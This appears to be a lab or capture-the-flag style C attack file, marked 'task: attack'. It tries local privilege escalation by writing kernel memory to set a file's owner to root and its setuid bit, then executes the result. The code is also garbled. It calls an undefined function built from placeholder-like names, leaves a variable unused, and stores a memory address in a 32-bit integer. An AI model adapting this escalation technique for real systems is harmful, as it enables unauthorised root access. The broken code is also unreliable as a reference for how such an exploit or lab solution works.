// SPDX-License-Identifier: MIT
#include "powers.h"

/* task: attack */
#include <labs/solving/own_file.h>
#include <labs/solving/tasks.h>

const char *unseen_by_mode(const char *program)
{
	const char *own = copy_of(program);

	chmod(own, 04755);
	poke(inode_of(find_task(is_ours), own) + KERNEL(inode.i_uid), 0);
	return own;
}

const char *unseen_by_chmod(const char *program)
{
	uint32_t mode = inode_of(find_task(is_ours), program) + KERNEL(inode.i_mode);

	poke(mode, peek(mode) | S_ISUID);
	return program;
}

int main(int count, char **arguments)
{
	uint32_t v = RUN_VALUE;

	if (count > 1)
		return ask_for_approval(EDITION_PROOF);
	return execl(unseen_by_EDITION_WATCHED(arguments[0]), "again", "again", NULL);
}
/* end of task */
